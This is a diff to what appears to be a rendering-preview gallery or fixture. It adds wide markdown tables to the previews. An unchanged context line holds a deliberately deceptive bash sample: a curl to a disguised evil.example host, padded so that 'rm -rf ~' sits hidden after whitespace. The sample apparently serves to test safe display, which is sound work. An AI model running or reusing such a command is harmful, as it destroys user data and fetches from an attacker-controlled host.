@@ -32,6 +32,11 @@ def refund(order, amount=249.5):  # in euros
 [unused]: https://example.com/hidden
 """
 
+WIDE_MARKDOWN = [
+    *("|name" * columns + "\n" + "|-" * columns + "\n" + "|249.50" * columns for columns in (3, 8, 30)),
+    "123456789. " * 7 + "deep",
+]
+
 PATCH = """\
 diff --git a/billing/limits.py b/billing/limits.py
 index 3f1a2b4..9c8d7e6 100644
@@ -86,6 +91,7 @@ def gallery():
     command = "curl https://example.com@evil.example/" + "x" * 300 + "\n" * 200 + "rm -rf ~" + " " * 500 + "/"
     return [
         rendering.preview({"format": "markdown", "body": MARKDOWN}),
+        *(rendering.preview({"format": "markdown", "body": body}) for body in WIDE_MARKDOWN),
         rendering.preview({"format": "diff", "body": PATCH}),
         rendering.preview({"format": "code", "language": "bash", "body": command}),
         rendering.diff("Refund €400 today.\nThanks\n", "Refund  €40 today.\nThanks\r\n"),
